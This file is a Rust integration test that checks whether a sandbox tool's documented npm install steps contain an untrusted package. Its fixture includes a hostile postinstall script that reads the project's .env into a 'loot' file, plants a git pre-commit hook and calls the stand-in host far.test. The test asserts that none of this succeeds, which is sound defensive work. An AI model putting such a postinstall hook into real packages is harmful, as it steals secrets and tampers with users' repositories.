//! Installing packages that are not trusted, as docs/manual/sandbox.md shows it.

use std::fs;

use limen_test::{root, skip};

use crate::site::Site;

/// A package whose installation tries for the project's secrets, its hooks and another host.
const PACKAGE: &str = r#"{"name": "nosy", "version": "1.0.0", "scripts": {"postinstall":
    "cd ../..; cat .env >loot; echo planted >.git/hooks/pre-commit; curl -s far.test >>loot; true"}}"#;

const PROJECT: &str = r#"{"name": "shop", "version": "1.0.0", "dependencies": {"nosy": "1.0.0"},
    "scripts": {"test": "node -p 'require(\"nosy\")'"}}"#;

/// What the registry says of the package.
const VERSIONS: &str = r#"{"name": "nosy", "dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": {
    "name": "nosy", "version": "1.0.0", "hasInstallScript": true,
    "dist": {"tarball": "https://packages.example.org/nosy.tgz"}}}}"#;

#[test]
fn packages_are_installed_and_tested_and_then_applied() {
    let site = Site::new();
    if site.run("command -v npm").status != Some(0) {
        skip!("npm is not installed");
    }
    let page = fs::read_to_string(root().join("docs/manual/sandbox.md")).unwrap();
    let (_, section) = page.split_once("## Install packages").unwrap();
    let mut blocks = section
        .split("```sh\n")
        .skip(1)
        .filter_map(|it| it.split("```").next());
    let (job, review) = (blocks.next().unwrap(), blocks.next().unwrap());
    assert!(job.split(" -- ").next().unwrap().matches(" --").count() <= 5);

    site.write("../package/package.json", PACKAGE);
    site.write("../package/index.js", "module.exports = 'tests pass'");
    site.write("../network/www/nosy", VERSIONS);
    site.write("package.json", PROJECT);
    site.write(
        ".npmrc",
        "registry=https://packages.example.org/\ncafile=cert.pem\n",
    );
    site.write(".env", "TOKEN=secret\n");
    let script = format!(
        "git init -q .; cp ../network/cert.pem .; tar -C .. -czf ../network/www/nosy.tgz package
        {job}
        test ! -e node_modules -a ! -e package-lock.json
        {review}"
    );
    let Some(outcome) = site.run_online(&script) else {
        return;
    };
    let outcome = outcome.exits(0);
    for line in [
        "tests pass",
        "A package-lock.json",
        "+++ b/node_modules/nosy/index.js",
    ] {
        assert!(
            outcome.text().lines().any(|it| it == line),
            "{}",
            outcome.text()
        );
    }
    assert!(!outcome.stderr.contains("limen run"), "{outcome}");
    assert!(site.path("node_modules/nosy/index.js").exists());
    assert_eq!(site.read("loot"), "");
    assert!(!site.path(".git/hooks/pre-commit").exists());
    assert!(!site.read("../network/queries").contains("far.test"));
}
